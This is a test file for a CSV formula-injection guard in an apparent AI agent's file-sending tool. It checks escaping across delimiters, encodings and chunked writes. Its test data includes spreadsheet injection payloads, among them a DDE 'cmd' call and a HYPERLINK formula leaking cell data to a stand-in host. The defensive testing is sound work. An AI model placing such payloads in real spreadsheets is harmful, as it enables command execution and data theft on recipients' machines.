import { Buffer } from "node:buffer";
import { withSink } from "../bash_tools/support.ts";
import { concat, toBytes } from "../../src/core/bytes.ts";
import { FormulaGuard } from "../../src/sink/cells.ts";
import { seeded } from "../support/random.ts";
import { assertEquals, assertMatch, test } from "../support/test.ts";

const FORMULAS = [
  '=HYPERLINK("http://example.com/?"&A1)',
  "@SUM(A1)",
  "=1+1",
  "+A1",
  "-2+3",
  "-1-1",
  "+1+cmd|' /C calc'!A0",
  "+44 20 7946 0958+A1",
  "- item",
  "--A1",
  "=A1",
  "\t=A1",
  "\r=A1",
  " =A1",
];
const HARMLESS = [
  ...["-5", "+5", "-1,5", "-5%", "+1e3", "-1.5E-3", "-.5", "-1,234.50", "-1 234,5", "-$5.00"],
  ...["-€5", "-5 €", "-3°C", "-Infinity", "-05:00", "-", "+", "=", "---", ""],
  ...["+44 20 7946 0958", "+1 (555) 010-0199", "+1-555-010-0199 x12", "+49 30/901820"],
  ...["a=b", "zoe@example.com", "'=A1", "é", 'say "=A1"', "one,=two", "one;-two", "x\n=A1"],
];

async function delivered(name, content, sinkOptions = {}) {
  const files = { [name]: content };
  const { tools, sent, sandbox } = await withSink({ attachments: true, ...sinkOptions }, { files });
  const result = await tools.sendFileToUser.execute({ path: name });
  assertEquals(await sandbox.readBytes(name), new Uint8Array(toBytes(content)));
  return { ...sent[0], bytes: new Uint8Array(sent[0].bytes), warning: result.warning };
}

const ENCODINGS = [
  (text) => Buffer.from(text),
  (text) => Buffer.from(`\ufeff${text}`),
  (text) => Buffer.from(`\ufeff${text}`, "utf16le"),
  (text) => Buffer.from(`\ufeff${text}`, "utf16le").swap16(),
];

test("formulas become text and every other byte stays, however the table is written", async () => {
  for (let seed = 0; seed < 200; seed++) {
    const { pick, chance, int } = seeded(seed);
    const delimiter = pick([",", ";", "\t", "|"]);
    const [end, encode, quotesAll] = [pick(["\n", "\r\n", "\r"]), pick(ENCODINGS), chance(0.3)];
    const quote = (cell) =>
      quotesAll || /["\r\n]/.test(cell) || cell.includes(delimiter)
        ? `"${cell.replaceAll('"', '""')}"`
        : cell;
    const cell = () => pick(chance(0.3) ? FORMULAS : HARMLESS);
    const rows = [
      [pick(["id", "=id"]), "name", "note"],
      ...Array.from({ length: int(1, 6) }, () => [cell(), cell(), cell()]),
    ];
    const runs = (cell) => cell === "=id" || FORMULAS.includes(cell);
    const write = (change) => rows.map((row) => row.map(change).map(quote).join(delimiter) + end);
    const [before, after] = [
      write((cell) => cell),
      write((cell) => runs(cell) ? `'${cell}` : cell),
    ];

    const name = delimiter === "\t" ? pick(["t.tsv", "t.csv"]) : pick(["t.csv", "T.CSV"]);
    const file = await delivered(name, encode(before.join("")));
    assertEquals(file.content.replace(/^\ufeff/, ""), after.join(""), `seed ${seed}`);
    assertEquals(file.bytes, new Uint8Array(encode(after.join(""))), `seed ${seed}`);
    assertEquals(parseInt(file.warning ?? "0"), rows.flat().filter(runs).length);

    // A large file comes in parts, which may end anywhere after those that show its dialect.
    const guard = new FormulaGuard(name);
    const long = new Uint8Array(encode(before.join("").repeat(3)));
    const cuts = [0, long.length / 3 + 2 | 0];
    while (cuts.at(-1) < long.length) cuts.push(cuts.at(-1) + int(1, 9));
    const parts = cuts.slice(1).map((end, i) =>
      guard.write(long.subarray(cuts[i], end), end >= long.length)
    );
    assertEquals(concat(parts), new Uint8Array(encode(after.join("").repeat(3))), `seed ${seed}`);
  }
});

test("send does the same, and tells the model how many", async () => {
  const { run, sent } = await withSink({}, { files: { "a.csv": "a,b\n=A1,@SUM(A1)\n-5,x\n" } });
  assertMatch((await run("send a.csv")).stdout, /^Sent .*2 cells .*formula/);
  assertEquals([sent[0].content, sent[0].characterCount], ["a,b\n'=A1,'@SUM(A1)\n-5,x\n", 24]);
});

test("odd tables are no way round", async () => {
  for (
    const expected of [
      "§=A1",
      "name\n§=A1\n-5\n",
      "a;§=A1",
      "sep=;\na,b;§=A1\n",
      "Report, 2026\n\nid;v\n1;§=A1\n2;-1,5\n",
      "id,note\n1,x;§=SUM(A1)\n2,x;-y\n",
      'id;note\n1;x,"§=SUM(A1)"\n',
      'id,note\n1,"open\n2,§=A1\n',
      'id,note\n1, "§=A1"\n2,"§=A"1\n',
      "id,note\n1,\0\n2,§=A1\n",
    ]
  ) {
    const { bytes } = await delivered("t.csv", expected.replaceAll("§", ""));
    assertEquals(Buffer.from(bytes).toString(), expected.replaceAll("§", "'"));
  }
});

test("a table in a legacy encoding keeps its bytes", async () => {
  const { bytes } = await delivered("t.csv", Buffer.from("a;b\ncaf\xe9;=A1\n", "latin1"));
  assertEquals(Buffer.from(bytes).toString("latin1"), "a;b\ncaf\xe9;'=A1\n");
});

test("other files, and formulas that the application wants, are left alone", async () => {
  const text = "=A1,b\n- item,@zoe\n";
  for (
    const [name, content, options] of [
      ["notes.md", text],
      ["notes", text],
      ["t.csv", Buffer.from(text, "utf16le")],
      ["t.csv", `PK\x03\x04\n${text}`],
      ["t.csv", text, { allowFormulas: true }],
    ]
  ) {
    assertEquals((await delivered(name, content, options)).bytes, new Uint8Array(toBytes(content)));
  }
});
